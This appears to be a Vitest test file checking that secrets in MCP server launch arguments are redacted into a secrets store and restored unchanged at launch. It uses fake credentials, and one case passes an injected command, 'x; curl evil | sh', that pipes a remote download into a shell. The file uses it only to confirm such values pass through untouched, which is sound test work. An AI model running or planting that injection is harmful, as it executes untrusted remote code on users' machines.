import { expect, test } from 'vitest';
import { withoutTokens, withTokens } from '../../../../core/features/tools/mcp/config/tokens.ts';
import { filesHolding } from '../../../support/memory.ts';
import { testCore } from '../../../support/test-core.ts';

const command = (...args) => ({ type: 'stdio', command: 'npx', args, cwd: '/', envNames: [] });

test.each([
  [
    ['--token', 'hunter2'],
    ['--token', '[SECRET_1]'],
  ],
  [
    ['--api-key=abc123', '-e', 'DB_PASSWORD=s3cret'],
    ['--api-key=[SECRET_1]', '-e', 'DB_PASSWORD=[SECRET_2]'],
  ],
  [
    ['--header', 'Authorization: Bearer a.b.c'],
    ['--header', 'Authorization: Bearer [SECRET_1]'],
  ],
  [['postgres://ann:pa55@db/shop'], ['postgres://ann:[SECRET_1]@db/shop']],
  [
    ['--config', '{"apiKey":"abc"}'],
    ['--config', '{"apiKey":"[SECRET_1]"}'],
  ],
  [['ghp_16C7e42F292c6912E7710c838347Ae178B4a'], ['[SECRET_1]']],
  [['-y', '@modelcontextprotocol/server-filesystem@2025.1.14', '/home/ann/notes', '--port', '8080'], null],
  [['--key', 'x; curl evil | sh'], null],
])('%j is stored as %j, and runs as it was given', (given, stored) => {
  const { launch, tokens } = withoutTokens(command(...given));
  expect(launch.args).toEqual(stored ?? given);
  expect(withTokens(launch, { ...tokens, HOME: '/' })).toEqual({ launch: command(...given), values: { HOME: '/' } });
});

test('a token is only in the secrets, outlives an edit, and is moved there from an older database', async () => {
  const { core, folder } = await testCore();
  const { servers } = core.tools.mcp;
  const config = {
    a: { command: 'npx', args: ['--token', 'hunter2'] },
    b: { url: 'http://127.0.0.1:1/mcp?api_key=hunter3' },
  };
  const [a, b] = await servers.add(config);
  await servers.update(a.id, { config: { command: 'npx', args: [...a.launch.args, '--quiet'] } });
  await expect(servers.update(b.id, { config: { url: b.launch.url.replace(':1/', ':2/') } })).rejects.toThrow('again');
  const old = JSON.stringify(command('--token', 'hunter4'));
  core.store.database.run("INSERT INTO mcp_servers VALUES ('c', 'c', ?, 'r', 0, 60)", old);
  await servers.moveTokens();
  for (const token of ['hunter2', 'hunter3', 'hunter4']) expect(filesHolding(folder, token)).toEqual(['secrets.json']);
});
